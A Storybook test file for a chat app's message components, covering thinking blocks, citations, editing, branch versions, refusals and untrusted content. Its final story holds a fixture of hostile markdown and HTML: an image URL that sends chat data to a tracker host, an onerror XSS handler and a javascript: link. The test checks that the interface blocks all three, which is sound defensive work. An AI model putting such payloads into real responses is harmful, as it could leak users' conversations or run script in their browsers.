import type { Meta } from "@storybook/react-vite";
import { expect, waitFor } from "storybook/test";
import {
  ask,
  atEndOfBlock,
  press,
  send,
  simulatorOf,
  transcript,
  turnEnded,
} from "./support/drive.ts";
import { TRIP, turns, TYPOGRAPHY } from "./support/samples.ts";
import { stage, type StageProps, type Story } from "./support/stage.tsx";

export default { ...stage, title: "Messages" } satisfies Meta<StageProps>;

const thinking = {
  type: "thinking",
  thinking:
    "They have four days, so one day trip fits. Sintra is the obvious one, and it is crowded at weekends. They arrive on Thursday, which makes Friday the day to go.",
};

export const Typography: Story = {
  args: { options: { initialMessages: turns(["What do we need to know?", TYPOGRAPHY]) } },
  play: async ({ canvas }) => {
    await expect(await canvas.findByRole("checkbox", { name: "Done" })).toBeChecked();
    await expect(canvas.getByRole("link")).toHaveAttribute("href", "https://example.com/");
  },
};

export const ThinkingLive: Story = {
  play: async (context) => {
    simulatorOf(context).reply({ content: [thinking, "Go on Friday."], hold: atEndOfBlock(0) });
    await send(context, "When should we go to Sintra?");
    await press(context, "Thinking…");
    await expect(await transcript(context).findByText(/the day to go/)).toBeVisible();
  },
};

export const Thinking: Story = {
  play: async (context) => {
    await ask(context, "When should we go to Sintra?", { content: [thinking, "Go on Friday."] });
    await expect(transcript(context).queryByText(/the day to go/)).toBeNull();
    await press(context, "Thought process");
    await expect(transcript(context).getByText(/the day to go/)).toBeVisible();
  },
};

function cite(text: string, title: string, url: string, quote: string) {
  const citation = { type: "web_search_result_location", title, url, cited_text: quote };
  return { type: "text", text, citations: [{ ...citation, encrypted_index: "index" }] };
}

export const Citations: Story = {
  play: async (context) => {
    await ask(context, "How do we get to Sintra?", {
      content: [
        "Take the train: ",
        cite(
          "it leaves Rossio twice an hour",
          "Timetable",
          "https://rail.example/sintra",
          "Departures every 30 minutes.",
        ),
        ". Once there, ",
        cite(
          "bus 434 climbs to the palace.",
          "Getting around Sintra",
          "https://guide.example/bus",
          "Route 434 is a loop from the station.",
        ),
      ],
    });
    await expect(transcript(context).getByText(/Take the train/)).toHaveTextContent(
      "Take the train: it leaves Rossio twice an hour1. Once there, bus 434 climbs to the palace.2",
    );
    await expect(transcript(context).getAllByRole("link")).toHaveLength(2);
  },
};

export const Editing: Story = {
  args: { options: { initialMessages: TRIP } },
  play: async (context) => {
    await press(context, "Edit");
    await context.userEvent.keyboard("{Escape}");
    await expect(context.canvas.getAllByRole("button", { name: "Edit" }).at(-1)).toHaveFocus();
    await context.userEvent.keyboard("{Enter}");
    await expect(context.canvas.getByRole("textbox", { name: "Edit message" })).toHaveFocus();
  },
};

export const Branches: Story = {
  play: async (context) => {
    await ask(context, "Name one thing to eat.", "A pastel de nata, still warm.");
    simulatorOf(context).reply("Grilled sardines, in June.");
    await press(context, "Regenerate");
    await transcript(context).findByText("Grilled sardines, in June.");
    await turnEnded(context);

    await press(context, "Previous version");
    await transcript(context).findByText("A pastel de nata, still warm.");
    await expect(context.canvas.getByRole("group", { name: "Version 1 of 2" })).toBeVisible();
    await waitFor(() =>
      expect(context.canvas.getByRole("button", { name: "Previous version" })).toHaveFocus(),
    );
  },
};

export const LeftOut: Story = {
  play: async (context) => {
    await ask(context, "Help me forge a travel card.", { content: [], stopReason: "refusal" });
    await ask(context, "Fine. Where do we buy one?", "At any metro station.");
    await expect(transcript(context).getAllByText(/^Left out/)[0]).toBeVisible();
  },
};

const HOSTILE = `This page tried a few things.

![A chart](https://tracker.example/pixel.png?chat=secret)

<img src="https://tracker.example/tag.png" onerror="alert(1)">

[This link](javascript:alert(1)) does nothing.`;

export const UntrustedText: Story = {
  play: async (context) => {
    await ask(context, "Summarize this <b>page</b>.", HOSTILE);
    await expect(context.canvas.getByRole("log").querySelector("img, a, b")).toBeNull();
    await expect(transcript(context).getByText("Image not loaded · tracker.example")).toBeVisible();
  },
};
